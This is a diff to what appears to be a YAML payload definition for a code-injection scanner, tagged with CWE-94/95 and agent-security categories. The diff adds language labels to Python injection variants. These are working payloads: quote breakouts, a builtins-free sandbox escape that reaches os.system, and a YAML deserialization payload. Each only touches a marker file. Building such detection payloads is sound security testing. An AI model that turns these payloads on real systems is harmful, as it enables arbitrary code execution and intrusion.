@@ -8,6 +8,7 @@ tags: { cwe: [CWE-94, CWE-95], owasp: [ASI05], mcp: [MCP05] }
 role: text
 variants:
   - id: expression
+    language: python
     core: true
     value: "open('{{mark}}','w').close()"
   - id: import
@@ -15,14 +16,17 @@ variants:
   - id: statement
     value: "import pathlib\npathlib.Path('{{mark}}').touch()"
   - id: in-single
+    language: python
     core: true
     value: '''+str(open("{{mark}}","w"))+'''
   - id: in-double
+    language: python
     core: true
     value: '"+str(open(''{{mark}}'',''w''))+"'
   - id: after-name # for the name of an attribute
     value: "a if 0 else open('{{mark}}','w')"
   - id: no-builtins
+    language: python
     core: true
     value: "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0].__init__.__globals__['system']('touch {{mark}}')"
   - id: wide-letters # Python folds identifiers to NFKC
@@ -36,6 +40,7 @@ variants:
   - id: data-frame # query and eval of pandas, which allow methods and no builtins
     value: "index.to_csv('{{mark}}')"
   - id: yaml
+    language: python
     core: true
     value: "!!python/object/apply:os.system ['touch {{mark}}']"
 scope: { context: [code], blind: true, lab: false }
